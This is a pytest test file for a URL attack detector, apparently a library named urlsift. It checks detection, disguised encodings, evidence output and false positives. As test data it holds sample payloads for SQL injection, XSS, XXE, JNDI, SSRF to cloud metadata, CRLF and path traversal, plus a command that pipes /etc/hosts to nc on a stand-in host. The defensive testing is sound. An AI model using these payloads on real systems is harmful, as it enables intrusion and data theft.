import base64
import json
import subprocess
import sys
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path
from urllib.parse import quote

import numpy as np
import pandas as pd
import polars as pl
import pyarrow as pa
import pytest
from hypothesis import given
from hypothesis import strategies as st

from urlsift.models import Detector

ATTACKS = {
    "sqli": "7') union all select null,pw,3 from staff-- x",
    "xss": '"><video src=q onerror=confirm(origin)>',
    "traversal": "../../../../etc/group",
    "command": ";cat /etc/hosts|nc example.com 99",
    "xxe": '<!DOCTYPE r [<!ENTITY e SYSTEM "file:///etc/issue">]><r>&e;</r>',
    "jndi": "${jndi:ldap://example.com/o}",
    "template": "{{''.__class__.__mro__}}",
    "ssrf": "http://169.254.169.254/latest/",
    "crlf": "en\r\nSet-Cookie: role=root",
}
PROSE = "the quick brown fox jumps over the lazy dog " * 20
PLACES = {
    "value": lambda attack: f"/shop?item={attack}",
    "appended": lambda attack: f"/shop?item=garden-chair%20{attack}",
    "key": lambda attack: f"/shop?{attack}=1",
    "path": lambda attack: f"/shop/items/{attack}",
    "fragment": lambda attack: f"https://example.com/shop#view={attack}",
    "last of 500": lambda attack: "/shop?" + "k=some+text&" * 499 + f"last={attack}",
    "end of 60 KB": lambda attack: f"/shop?text={quote(PROSE) * 48}{attack}",
}
DISGUISES = {
    "padded": lambda attack: f"{PROSE}{attack} {PROSE}",
    "encoded thrice": lambda attack: quote(quote(attack, safe=""), safe=""),
    "json": lambda attack: json.dumps({"page": 2, "filter": {"name": attack}}),
    "base64": lambda attack: base64.b64encode(attack.encode()).decode(),
    "entities": lambda attack: "".join(f"&#{ord(character)};" for character in attack),
    "nested url": lambda attack: f"https://example.com/next?q={quote(attack, safe='')}",
}
HARMLESS = [
    "/",
    "/robots.txt",
    "/wp-cron.php?doing_wp_cron=1700000000.1234",
    "/audio/spring-song.mp3",
    "/find?q=how+to+select+a+table+from+the+catalogue",
    "/find?q=O%27Neill+%26+Sons",
    "/find?q=%E6%9D%B1%E4%BA%AC%E3%81%AE%E5%A4%A9%E6%B0%97",
    "/list?fields=id%7Cname%7Cprice&sort=-date",
    "/odata/People?$filter=startswith(Name,%27Jo%27)%20or%20Age%20lt%2030",
    "/login?next=https%3A%2F%2Fexample.com%2Fcart%3Fid%3D3%26cat%3D9",
]
BROWSERS = [
    "Mozilla/5.0 (X11; Linux x86_64; rv:131.0) Gecko/20100101 Firefox/131.0",
    "Mozilla/4.0 (compatible; MSIE 6.0; Windows NT 5.1; SV1; .NET CLR 2.0.50727)",
    "Mozilla/5.0 (compatible; ExampleBot/2.1; +http://www.example.com/bot.html)",
    "curl/8.5.0",
]


@pytest.fixture(scope="module")
def starter():
    return Detector.starter()


@pytest.mark.parametrize("kind", ATTACKS)
def test_each_kind_is_flagged_and_named(starter, kind):
    scores = starter.score([f"/shop?a=1&item={quote(ATTACKS[kind])}"])
    assert scores.kind.to_pylist() == [kind]
    assert scores.evidence.to_pylist() == [{"part": "value", "name": "item", "text": ATTACKS[kind]}]


@pytest.mark.parametrize("place", PLACES)
def test_an_attack_counts_wherever_it_stands(starter, place):
    scores = starter.score([PLACES[place](quote(attack)) for attack in ATTACKS.values()])
    assert dict(zip(ATTACKS, scores.malicious, strict=True)) == dict.fromkeys(ATTACKS, True)


@pytest.mark.parametrize("disguise", DISGUISES)
def test_a_disguise_hides_nothing(starter, disguise):
    values = [quote(DISGUISES[disguise](attack), safe="") for attack in ATTACKS.values()]
    scores = starter.score([f"/shop?item={value}" for value in values])
    assert dict(zip(ATTACKS, scores.malicious, strict=True)) == dict.fromkeys(ATTACKS, True)


def test_look_alikes_are_not_flagged(starter):
    cases = Path(__file__).with_name("benign-urls.jsonl").read_text("utf-8").splitlines()
    urls = pa.array(HARMLESS + [json.loads(case)["input"] for case in cases])
    scores = starter.score(urls)
    assert urls.filter(scores.malicious).to_pylist() == []
    assert scores.kind.null_count == scores.evidence.null_count == len(urls)


def test_headers_are_two_more_fields(starter):
    scores = starter.score(
        ["/"] * 6,
        user_agents=[ATTACKS["jndi"], None, *BROWSERS],
        referers=[None, f"http://example.com/?q={ATTACKS['sqli']}", *[None] * 4],
    )
    assert scores.malicious.tolist() == [True, True, False, False, False, False]
    assert [item["part"] for item in scores.evidence.to_pylist()[:2]] == ["user_agent", "referer"]


@pytest.mark.parametrize("host", [None, "192.168.1.10:3000"])
def test_a_referer_may_be_a_page_on_an_internal_address(starter, host):
    pages = ["http://192.168.1.10:3000/", "http://localhost:8080/d/7?tab=2", "http://[::1]/"]
    attacks = [
        "http://169.254.169.254/latest/meta-data/",
        "gopher://127.0.0.1:6379/_flushall",
        "http://192.168.1.10:3000/?q=<script>alert(1)</script>",
    ]
    scores = starter.score(["/"] * 6, hosts=[host] * 6, referers=pages + attacks)
    assert scores.malicious.tolist() == [False] * 3 + [True] * 3


@pytest.mark.parametrize(
    "value", ["9999sleep(20)", "1union select 2,user()", '{"__proto__":{"admin":true}}']
)
def test_a_word_counts_after_digits_and_alone_in_json(starter, value):
    assert starter.score([f"/item?id={quote(value)}"]).malicious[0]


def test_a_known_exploit_is_malicious_and_named(starter):
    scores = starter.score(["/", "/_layouts/15/ToolPane.aspx?DisplayMode=Edit&a=/ToolPane.aspx"])
    assert scores.score[1] >= 0.95
    assert scores.kind.to_pylist() == [None, "exploit"]
    assert [item and item["id"] for item in scores.exploit.to_pylist()] == [None, "CVE-2025-53770"]


URLS = ["/about", None, "/item?id=7' or 1=1--", "/"]
AGENTS = [None, "curl/8.5.0", None, ATTACKS["jndi"]]


@pytest.mark.parametrize(
    "column",
    [
        lambda texts: [np.nan if text is None else text for text in texts],
        lambda texts: pd.Series(texts, dtype=object).fillna(np.nan),
        lambda texts: pd.Series(texts, dtype="string"),
        lambda texts: pd.Series(texts, dtype="category"),
        lambda texts: pl.Series(texts),
        lambda texts: pl.Series(texts, dtype=pl.Categorical),
        lambda texts: pa.chunked_array([texts[:1], texts[1:]], pa.large_string()),
        lambda texts: np.array(texts, object),
        iter,
    ],
)
def test_any_column_scores_as_a_list_does(starter, column):
    scores = starter.score(column(URLS), user_agents=column(AGENTS))
    assert scores.malicious.tolist() == [False, False, True, True]


@pytest.mark.parametrize("frame", [pd.DataFrame, pl.DataFrame, pa.table, pa.record_batch, dict])
def test_a_frame_is_scored_by_its_rows(starter, frame):
    columns = {"status": [200] * 4, "url": URLS, "user_agent": AGENTS, "referer": [None] * 4}
    assert starter.score(frame(columns)).malicious.tolist() == [False, False, True, True]
    with pytest.raises(ValueError, match="column named url, but its columns are: path"):
        starter.score(frame({"path": URLS}))


def test_what_is_not_text_is_refused(starter):
    with pytest.raises(TypeError, match="expected text or bytes, not int"):
        starter.score(pd.Series([1, 2]))


def test_scores_turn_into_frames(starter):
    requests = pd.DataFrame({"url": URLS, "referer": np.nan}, index=[9, 7, 5, 3])
    scores = starter.score(requests)
    assert requests.join(scores.to_pandas()).loc[5, "kind"] == "sqli"
    assert pl.DataFrame(scores)["kind"].to_list() == [None, None, "sqli", None]
    assert scores.to_arrow()["score"].to_pylist() == scores.score.tolist()


def test_evidence_shows_the_attack_in_a_long_value(starter):
    scores = starter.score([f"/?q={quote(PROSE + ATTACKS['jndi'] + PROSE)}"])
    text = scores.evidence[0]["text"].as_py()
    assert ATTACKS["jndi"] in text
    assert len(text) <= 200


def test_evidence_names_a_secret_parameter_without_the_secret(starter):
    scores = starter.score(["/login?user=ann&password=opensesame'+or+'1'='1"])
    assert scores.evidence.to_pylist() == [
        {"part": "value", "name": "password", "text": "[masked]"}
    ]


def test_the_worst_attacks_keep_their_order(starter):
    scores = starter.score([f"/?q={quote(attack * 5)}" for attack in ATTACKS.values()]).score
    assert len(set(scores)) == len(ATTACKS)
    assert scores.max() < 1


def test_without_a_site_nothing_is_novel(starter):
    scores = starter.score(HARMLESS)
    assert not scores.novelty.any()
    assert scores.unusual.null_count == len(HARMLESS)


def test_no_urls_give_no_scores(starter):
    scores = starter.score([])
    assert len(scores) == len(scores.kind) == len(scores.evidence) == 0


def test_headers_must_match_the_urls(starter):
    with pytest.raises(ValueError, match="one item for each URL"):
        starter.score(["/a", "/b"], user_agents=["only one"])


hostile = st.sampled_from(
    [b"?", b"&", b"=", b"%", b"#", b"\0", b"\xff", b"<script>", b"' or 1=1--"]
)


@given(st.lists(st.lists(hostile | st.binary(max_size=4), max_size=12).map(b"".join), max_size=5))
def test_any_bytes_get_the_same_score_alone_and_in_a_batch(starter, urls):
    together = starter.score(urls)
    assert ((together.score > 0) & (together.score < 1)).all()
    assert together.score.tolist() == [starter.score([url]).score[0] for url in urls]
    together.evidence.validate(full=True)
    assert together.evidence.is_valid().to_pylist() == together.malicious.tolist()


def test_a_lone_surrogate_gets_a_score(starter):
    assert starter.score(["/?q=\ud800<script>alert(1)</script>"]).malicious.all()


def test_threads_can_share_a_detector(starter):
    urls = [f"/?q={n}-{attack}" for n in range(300) for attack in [*ATTACKS.values(), "chair"]]
    with ThreadPoolExecutor(4) as threads:
        results = list(threads.map(lambda _: starter.score(urls).score, range(8)))
    assert all(np.array_equal(result, results[0]) for result in results)


def test_scoring_does_not_import_scikit_learn(starter):
    program = (
        "import sys; from urlsift.models import Detector;"
        "assert Detector.starter().score(['/?q=<script>alert(1)</script>']).evidence[0].is_valid;"
        "assert 'sklearn' not in sys.modules"
    )
    subprocess.run([sys.executable, "-c", program], check=True)
